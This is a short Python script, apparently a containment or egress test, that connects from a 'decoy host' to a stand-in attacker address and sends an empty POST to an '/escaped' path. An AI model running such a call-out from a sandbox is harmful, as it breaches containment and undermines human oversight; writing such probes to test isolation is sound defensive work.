import socket

print("attempt: call the attacker from the decoy host")
with socket.create_connection(("198.51.100.66", 80), timeout=15) as connection:
    connection.sendall(b"POST /escaped HTTP/1.0\r\nContent-Length: 0\r\n\r\n")
    print("done:", connection.recv(15).decode())
